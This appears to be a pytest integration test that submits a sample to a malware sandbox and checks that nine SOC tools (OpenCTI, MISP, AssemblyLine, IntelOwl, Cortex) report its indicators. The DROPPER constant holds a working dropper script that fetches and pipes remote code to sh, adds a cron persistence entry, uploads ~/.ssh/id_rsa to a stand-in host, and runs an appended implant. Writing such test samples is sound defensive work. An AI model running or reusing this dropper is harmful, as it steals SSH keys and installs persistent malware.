"""Nine of the SOC's tools, each with its own code and default settings. tests/clients/run starts this."""
import json
import os
import subprocess
import sys
from pathlib import Path

import pytest

from appliance import PATIENCE, PROGRAMS, ROOT, Appliance
from service import Service, script

CHECKOUTS = os.environ.get("SOC_CLIENTS")
pytestmark = [pytest.mark.any_engine,
              pytest.mark.skipif(not CHECKOUTS, reason="it needs their code; tests/clients/run fetches that")]
DROPPER = script("""curl -s -A agent http://192.0.2.7/a >/tmp/.kworker; curl -s http://gate.badhost.test/b | sh
chmod +x /tmp/.kworker; echo '* * * * * /tmp/.kworker' | crontab -; curl -s -T ~/.ssh/id_rsa http://192.0.2.7/keys
sed '1,/^#$/d' "$0" >/tmp/implant; chmod +x /tmp/implant; exec /tmp/implant
#""")


@pytest.fixture(scope="module")
def use(home, tmp_path_factory):
    """The sample is SOC_SAMPLE if that is set, and the results are then only checked for complaints."""
    with Service(Appliance(home, "emulated", tmp_path_factory.mktemp("clients"))) as service:
        sample = Path(os.environ.get("SOC_SAMPLE") or service.commands.file(
            "dropper.sh", DROPPER + (PROGRAMS / "implant").read_bytes()))
        service.start().wait(service.submit(sample.read_bytes(), sample.name))

        def run(name, *texts):
            scratch = tmp_path_factory.mktemp(name)
            result = subprocess.run([sys.executable, "-B", ROOT / "tests/clients/drive.py",
                                     Path(CHECKOUTS).resolve(), name, service.url, service.token, sample.resolve()],
                                    env={**os.environ, "TMPDIR": str(scratch)}, cwd=scratch, capture_output=True,
                                    text=True, timeout=PATIENCE)
            assert result.returncode == 0, result.stderr
            (scratch / "said.json").write_text(said := result.stdout.splitlines()[-1])
            assert json.loads(said)["complaints"] == [] and "stack_info" not in said
            assert "SOC_SAMPLE" in os.environ or [text for text in texts if text not in said] == []
        yield run


@pytest.mark.parametrize("name, texts", [
    ("opencti-cape", ['"type": "report"', "192.0.2.7", '"type": "process"']),
    ("opencti-cuckoo", ['"type": "report"', "192.0.2.7", '"type": "process"']),
    ("opencti-enrichment", ["T1053.003", "192.0.2.7", "XOR_String_Table Config"]),
    ("misp-import", ["sandbox-report", "http-request", "network-connection", "sb-signature", '"process"', ".kworker"]),
    ("misp-submit", ["Cuckoo task id"]),
    ("assemblyline", ["Machine Information", "Signature: verdict", "192.0.2.7", "dump.pcap"]),
    ("intelowl-cape", ["/submit/status/", '"malscore": 10']),
    ("intelowl-cuckoo", ["/analysis/", "http://192.0.2.7/a"]),
    ("cortex", ['"success": true', '"level": "malicious"'])], ids=lambda value: value if isinstance(value, str) else "")
def test_it_completes_its_job(use, name, texts):
    use(name, *texts)
